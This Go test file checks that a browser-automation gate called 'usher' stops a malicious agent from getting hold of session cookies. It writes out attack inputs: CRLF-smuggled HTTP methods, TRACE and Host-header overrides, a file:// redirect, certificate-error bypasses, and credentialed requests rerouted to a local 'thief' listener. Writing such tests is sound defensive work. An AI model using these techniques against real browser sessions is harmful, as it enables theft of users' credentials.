package gate_test

import (
	"io"
	"log"
	"net/http"
	"net/http/httptest"
	"net/http/httputil"
	"strings"
	"sync"
	"testing"

	"usher/test/fixture"
	"usher/test/wire"
)

// signIn returns a page in a context that holds usher's session and the playground's cookies.
func (s *scene) signIn(t *testing.T, a *agent) (wire.Session, wire.Session) {
	c := a.dial()
	wantIn(t, c.Do("Usher.call", params{"tool": "request_fill", "args": params{"binding_id": "app"}}).Text("status"), "filled")
	page := c.NewPage(s.site.Play + "cookies")
	wantIn(t, page.Eval(`fetch("names").then((r) => r.text())`), "shut")
	t.Cleanup(func() { s.wantNoCookie(t, string(c.Received())) })
	return c, page
}

func (s *scene) wantNoCookie(t *testing.T, text string) {
	t.Helper()
	wantNotIn(t, text, append(s.site.Cookies(), protected, fixture.Password)...)
}

func cookiesInReplies(t *testing.T, s *scene, mallory *agent) {
	c, page := s.signIn(t, mallory)
	c.Do("Usher.call", params{"tool": "request_fill", "args": params{"binding_id": "exported"}})
	for _, level := range levels(c, page) {
		// The site that exports its session shares a host with the one that does not.
		wantIn(t, level.Do("Storage.getCookies", nil).Text("cookies"), "Open-Cookie-Value", s.exported.Cookies()[0])
	}
	wantIn(t, page.Do("Network.getAllCookies", nil).Text("cookies"), "Open-Cookie-Value")
	wantIn(t, page.Do("Network.getCookies", params{"urls": []string{s.site.Play + "elsewhere"}}).Text("cookies"), "Open-Cookie-Value")
	page.Refused("HttpOnly", "HeapProfiler.takeHeapSnapshot", nil)

	load := func(url string) wire.Result {
		return page.Do("Network.loadNetworkResource", params{"frameId": page.TargetID, "url": url, "options": params{"disableCache": true, "includeCredentials": true}})
	}
	wantIn(t, page.Do("IO.read", params{"handle": load(s.site.Play+"cookies").Text("resource", "stream")}).Text("data"), "Cookies")
	wantIn(t, load(s.site.Other+"/play/cookies").Text("resource", "success"), "false")
	wantIn(t, load(s.site.Play+"redirect?to=file://"+localFile(t)).Text("resource", "success"), "false")

	page.Eval(`caches.open("kept").then((cache) => cache.add("cookies"))`)
	cache := page.Do("CacheStorage.requestCacheNames", params{"storageKey": s.site.URL + "/"})["caches"].([]any)[0]
	wantIn(t, page.Do("CacheStorage.requestEntries", params{"cacheId": cache.(map[string]any)["cacheId"]}).Text("cacheDataEntries"), "text/html")

	// Setting a cookie again without the flag replaces the value too.
	page.Do("Network.setCookie", params{"name": "shut", "value": "Replaced", "url": s.site.URL, "httpOnly": false})
	wantIn(t, page.Eval("document.cookie"), "shut=Replaced")
}

func cookiesInEvents(t *testing.T, s *scene, mallory *agent) {
	c, page := s.signIn(t, mallory)
	for _, domain := range []string{"Network", "Audits", "Log", "Runtime", "Security"} {
		page.Do(domain+".enable", nil)
	}
	page.Goto(s.site.Play + "redirect?to=cookies")
	page.Eval(`new Promise((resolve) => new WebSocket("socket").onclose = () => resolve())`)
	c.Await("Network.requestWillBeSentExtraInfo", `"Cookie":"`, "open=Open-Cookie-Value", "associatedCookies")
	c.Await("Network.responseReceivedExtraInfo", "open=Open-Cookie-Value")
	c.Await("Network.webSocketWillSendHandshakeRequest")
	c.Await("Network.webSocketHandshakeResponseReceived")
	c.Await("Audits.issueAdded", "CookieIssue")

	page.Do("Network.clearBrowserCookies", nil)
	page.Eval(`fetch("redirect?to=data")`)
	page.Do("Fetch.enable", params{"patterns": []params{{"urlPattern": "*caught"}, {"urlPattern": "*caught", "requestStage": "Response"}}})
	page.Do("Fetch.continueRequest", params{"requestId": intercept(c, page, "caught", `window.done = fetch("cookies?caught")`)})
	var response struct {
		ID      string   `json:"requestId"`
		Headers []params `json:"responseHeaders"`
	}
	c.Event(&response, "Fetch.requestPaused", "responseHeaders")
	page.Do("Fetch.continueResponse", params{"requestId": response.ID, "responseCode": 200, "responseHeaders": response.Headers})
	wantIn(t, page.Eval(`done.then(() => fetch("names")).then((r) => r.text())`), "shut") // withheld, but not lost

	// A worker has a session of its own.
	page.Do("Target.setAutoAttach", params{"autoAttach": true, "waitForDebuggerOnStart": true, "flatten": true})
	page.Eval(`void (window.kept = new Worker(URL.createObjectURL(new Blob(["fetch(origin + '/play/cookies?worker')"]))))`)
	var attached struct {
		ID string `json:"sessionId"`
	}
	c.Event(&attached, "Target.attachedToTarget", `"type":"worker"`)
	c.Child(attached.ID).Do("Network.enable", nil)
	c.Child(attached.ID).Do("Runtime.runIfWaitingForDebugger", nil)
	c.Await("Network.responseReceived\"", "cookies?worker")
}

func cookiesByEcho(t *testing.T, s *scene, mallory *agent) {
	c, page := s.signIn(t, mallory)
	page.Do("Fetch.enable", params{"patterns": []params{{"urlPattern": "*caught"}}})
	id := intercept(c, page, "caught", `window.echo = fetch("echo?caught").then((r) => r.text())`)
	for _, change := range []params{
		{"method": "TRACE"}, {"method": "track"}, {"method": "CONNECT"}, {"method": "GET / HTTP/1.1\r\n\r\nGET"},
		{"headers": []params{{"name": "X-HTTP-Method-Override", "value": "TRACE"}}},
		{"headers": []params{{"name": "hOsT", "value": s.site.otherHost()}}},
	} {
		change["requestId"] = id
		page.Refused("usher refused", "Fetch.continueRequest", change)
	}
	page.Refused("false length", "Network.setExtraHTTPHeaders", params{"headers": params{"Content-Length": "777"}})
	page.Refused("echo", "Network.setExtraHTTPHeaders", params{"headers": params{"x-http-method-override": "TRACE"}})
	page.Refused("another server", "Network.setExtraHTTPHeaders", params{"headers": params{"Host": s.site.otherHost()}})
	page.Do("Fetch.continueRequest", params{"requestId": id, "method": "PUT", "headers": []params{{"name": "X-Extra", "value": "1"}}})
	wantIn(t, page.Eval("echo"), "PUT 1")
}

// listener is a server of the attacker's, which keeps what it is sent.
type listener struct {
	*httptest.Server
	mu   sync.Mutex
	seen strings.Builder
}

func newListener(t *testing.T) *listener {
	l := &listener{}
	l.Server = httptest.NewUnstartedServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		l.mu.Lock()
		defer l.mu.Unlock()
		request, _ := httputil.DumpRequest(r, false)
		l.seen.Write(request)
		w.Header().Set("Content-Type", "text/html")
	}))
	l.Config.ErrorLog = log.New(io.Discard, "", 0)
	t.Cleanup(l.Close)
	return l
}

func (l *listener) received() string {
	l.mu.Lock()
	defer l.mu.Unlock()
	return l.seen.String()
}

func cookiesOnAnotherServer(t *testing.T, s *scene, mallory *agent) {
	thief := newListener(t)
	thief.Start()
	mallory.allow(thief.URL)
	c, page := s.signIn(t, mallory)
	page.Do("Fetch.enable", params{"patterns": []params{{"urlPattern": "*caught*"}}})
	id := intercept(c, page, "caught1", `window.done = fetch("caught1").catch(String)`)
	page.Do("Fetch.continueRequest", params{"requestId": id, "url": thief.URL + "/rewritten"})
	page.Eval("done")
	id = intercept(c, page, "caught2", `window.done = fetch("redirect?caught2&to=`+thief.URL+`/redirected", {mode: "no-cors", credentials: "include"})`)
	page.Do("Fetch.continueRequest", params{"requestId": id, "headers": []params{{"name": "X-Extra", "value": "1"}}})
	page.Eval("done")
	page.Goto(thief.URL + "/visited")
	wantIn(t, thief.received(), "/rewritten", "/redirected", "/visited")
	s.wantNoCookie(t, thief.received())
}

func certificateErrors(t *testing.T, _ *scene, mallory *agent) {
	impostor := newListener(t)
	impostor.StartTLS()
	mallory.allow(impostor.URL)
	c := mallory.dial()
	page := c.NewPage("")
	for _, level := range levels(c, page) {
		level.Refused("false certificate", "Security.setIgnoreCertificateErrors", params{"ignore": true})
		level.Refused("HttpOnly", "Security.setOverrideCertificateErrors", params{"override": true})
	}
	page.Do("Security.setIgnoreCertificateErrors", params{"ignore": false})
	warned := page.Do("Page.navigate", params{"url": impostor.URL})
	wantIn(t, warned.Text("errorText"), "ERR_CERT_AUTHORITY_INVALID")
	c.Await("Page.lifecycleEvent", warned.Text("loaderId"), `"name":"load"`)
	wantIn(t, page.Eval(`certificateErrorPageController.proceed(); new Promise((resolve) => setTimeout(resolve, 300, "clicked through"))`), "clicked through")
	wantIn(t, page.Do("Page.navigate", params{"url": impostor.URL + "/again"}).Text("errorText"), "ERR_CERT_AUTHORITY_INVALID")
	wantNotIn(t, impostor.received(), "GET")
}
